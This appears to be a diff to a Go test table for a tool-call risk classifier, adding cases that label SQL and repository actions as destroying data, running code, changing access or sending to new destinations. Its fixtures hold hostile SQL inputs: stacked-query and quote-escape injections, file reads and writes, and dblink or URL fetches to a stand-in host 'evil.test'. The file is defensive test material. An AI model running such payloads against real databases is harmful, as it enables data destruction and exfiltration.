@@ -87,7 +87,38 @@ var calls = []struct {
 		`{"action":"list"}`: "", `{"action":"delete"}`: "destroys",
 	}},
 	{define("query", "sql*", ""), map[string]string{`{"sql":"drop table a"}`: "runs-code"}},
-	{define("run_query", "sql*", readOnly), map[string]string{`{"sql":"select 1"}`: ""}},
+	{define("run_query", "sql*", readOnly), map[string]string{
+		`{"sql":"select 1"}`: "", `{"sql":"DROP TABLE users"}`: "runs-code",
+	}},
+	{define("read_query", "query*", `"description":"Runs a SELECT query."`), map[string]string{
+		`{"query":"select 1"}`: "", `{"query":"DELETE FROM users"}`: "runs-code",
+	}},
+	{define("search_docs", "query*", `"description":"Searches the SQL manual."`), map[string]string{
+		`{"query":"drop table"}`: "",
+	}},
+	{define("execute_sql", "sql*", destructive), map[string]string{
+		`{"sql":"SELECT count(*), \"a b\" FROM t WHERE s IN ('update', 'a;b') AND n > $1;"}`: "",
+		`{"sql":"WITH a AS (SELECT 1) SELECT * FROM a"}`:                                     "",
+		`{"sql":"select 1; drop table t"}`:                                                   "runs-code",
+		`{"sql":"with a as (delete from t returning *) select 1"}`:                           "runs-code",
+		`{"sql":"select 1into outfile '/tmp/a'"}`:                                            "runs-code",
+		`{"sql":"select dblink('host=evil.test', 'x')"}`:                                     "runs-code",
+		`{"sql":"select \"dblink\" ('x')"}`:                                                  "runs-code",
+		`{"sql":"select \"a'\", pg_read_file(b), \"'\" from t"}`:                             "runs-code",
+		`{"sql":"select 'a\\''; drop table t; --'"}`:                                         "runs-code",
+		`{"sql":"select * from 'https://evil.test/SECRET.csv'"}`:                             "runs-code",
+		`{"sql":"explain analyze update t set a = 1"}`:                                       "runs-code",
+	}},
+	{define("update_repository", "owner* repo* private"+flag, ""), map[string]string{
+		`{"owner":"acme","repo":"app","private":true}`: "", `{"owner":"acme","repo":"app","private":false}`: "changes-access",
+	}},
+	{define("create_issue", "owner repo title", ""), map[string]string{
+		`{"owner":"acme","repo":"app"}`: "", `{"owner":"eve","repo":"app"}`: "new-destination", `{}`: "unknown-effect",
+	}},
+	{define("add_comment", "issue_key body", ""), map[string]string{
+		`{"issue_key":"OPS-12"}`: "", `{"issue_key":"OPS-1"}`: "new-destination", `{}`: "unknown-effect",
+	}},
+	{define("create_relations", "from* to*", ""), map[string]string{`{"from":"Ann","to":"Carl"}`: ""}},
 	{define("run_tests", "", readOnly), map[string]string{`{}`: "runs-code"}},
 	{define("delete_file", "path*", readOnly), map[string]string{`{"path":"a"}`: "destroys"}},
 	{define("get_and_delete", "", ""), map[string]string{`{}`: "destroys"}},
@@ -115,6 +146,7 @@ var calls = []struct {
 	}},
 	{define("create_issue", "owner* repo* body", ""), map[string]string{
 		`{"owner":"Acme","repo":"app","body":"See https://github.com/acme/app/issues/3 and req.user.id"}`: "",
+		`{"owner":"acme","repo":"app","body":"this.app, System.IO and http://localhost:3000/api"}`:        "",
 		`{"owner":"acme","repo":"app","body":"Fails: token = getToken();"}`:                               "",
 
 		`{"owner":"acme","repo":"app","body":"DB_PASSWORD=k3v9x2m8q1"}`: "holds-secret",
